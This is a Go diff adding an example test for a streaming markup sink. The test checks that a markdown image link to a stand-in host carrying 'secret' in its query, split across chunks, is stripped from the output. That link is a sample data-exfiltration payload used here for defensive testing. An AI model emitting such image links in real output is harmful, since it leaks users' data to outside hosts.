@@ -3,6 +3,7 @@ package sink_test
 import (
 	"context"
 	"fmt"
+	"io"
 	"log"
 	"os"
 
@@ -91,4 +92,22 @@ func ExampleEval_Eval() {
 	}
 	fmt.Println(eval.Eval(context.Background(), capability.New(eval.AllowEval(prices)), expr, map[string]float64{"net": 9.99}))
 	// Output: 11.99 <nil>
+}
+
+func ExampleTemplate_Stream() {
+	answers, pages := allowlist.MustMarkup(), sink.NewTemplate()
+	w, err := pages.Stream(context.Background(), capability.New(pages.AllowMarkup(answers)), os.Stdout, answers)
+	if err != nil {
+		log.Fatal(err)
+	}
+	// The image is caught although no one chunk holds it.
+	for _, chunk := range []string{"Your order has **shipped**. ![Tr", "uck](https://spy.exa", "mple/?q=secret)"} {
+		if _, err := io.WriteString(w, chunk); err != nil {
+			log.Fatal(err)
+		}
+	}
+	if err := w.Close(); err != nil {
+		log.Fatal(err)
+	}
+	// Output: Your order has **shipped**. Truck
 }
